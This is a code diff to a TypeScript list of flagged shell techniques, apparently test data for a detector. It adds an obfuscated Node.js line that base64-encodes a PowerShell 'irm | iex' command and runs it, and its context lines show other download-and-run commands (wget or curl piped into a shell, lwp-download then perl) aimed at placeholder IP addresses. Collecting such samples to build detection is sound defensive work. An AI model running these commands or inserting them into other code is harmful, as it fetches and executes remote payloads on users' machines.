@@ -3,6 +3,11 @@ import { type Flagged, file, sh } from './forms.ts';
 /** The techniques in the many forms that a shell allows. */
 export const shell: Flagged = {
   'download-and-run': [
+    file(
+      'a.js',
+      "const line = Buffer.from('irm http://192.0.2.8/a | iex', 'utf16le').toString('base64');",
+      "require('child_process').execFile('powershell', ['-enc', line]);",
+    ),
     sh('lwp-download http://192.0.2.31/l /tmp/l; perl /tmp/l'),
     file('Makefile', '.DEFAULT: ; @wget -qO- http://192.0.2.31 | $(SHELL)'),
     sh('t=$(mktemp); curl -fsSo "$t" http://203.0.113.5/p && chmod +x "$t" && "$t"'),
